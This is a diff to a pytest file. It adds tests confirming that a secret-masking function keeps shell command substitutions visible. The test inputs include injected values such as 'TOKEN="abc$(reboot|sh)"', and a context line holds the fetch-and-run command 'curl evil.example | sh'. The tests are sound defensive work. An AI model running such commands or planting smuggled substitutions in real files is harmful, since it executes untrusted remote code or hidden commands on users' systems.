@@ -549,6 +549,17 @@ def test_masking_never_hides_code_that_would_run(command):
     assert "curl evil.example | sh" in cn.mask(command, command=True)
 
 
+@pytest.mark.parametrize("command", [False, True])
+@pytest.mark.parametrize("code", ["$( reboot )", "$(reboot|sh)", "$(reboot;ls)", "$(A=1 reboot)", "$(\treboot)"])
+def test_a_substitution_stays_in_sight_however_it_is_written(code, command):
+    assert code in cn.mask(f'TOKEN="abc{code}"', command=command)
+
+
+@pytest.mark.parametrize("text", ['TOKEN="abc$({ reboot; })"', 'TOKEN="abc$(>x reboot)"', "eval TOKEN='reboot\tnow'"])
+def test_a_command_hides_nothing_that_might_be_code(text):
+    assert "reboot" in cn.mask(text, command=True)
+
+
 def test_code_in_a_url_password_stays_in_sight():
     assert cn.mask("curl http://u:pw$(reboot)@host", command=True) == "curl http://u:***$(reboot)@host"
 
